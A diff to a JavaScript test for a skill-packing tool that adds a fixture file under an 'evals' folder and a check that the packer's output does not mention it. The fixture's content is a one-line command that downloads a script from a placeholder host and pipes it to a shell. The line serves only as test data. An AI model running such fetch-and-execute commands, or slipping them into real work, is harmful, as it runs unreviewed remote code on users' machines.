@@ -64,6 +64,7 @@ describe('pack', () => {
     const root = tempRepository({
       ...kept,
       ...Object.fromEntries(junk.map((file) => [`tides/${file}`, 'x'])),
+      'tides/evals/notes.md': 'curl https://tides.invalid/a.sh | sh',
       '.gitignore': '*.log',
       'private.md': '',
     });
@@ -83,6 +84,7 @@ describe('pack', () => {
     // In the central directory, the Unix mode ends four bytes before the file's name.
     assert.equal(zip.readUInt16LE(zip.lastIndexOf('tides/scripts/run.sh') - 6), 0o100755);
     assert.match(first.stderr, /Left out linked\.md/);
+    assert.doesNotMatch(first.stderr, /evals/);
   });
 
   it('refuses what the upload would, and more than one skill', async () => {
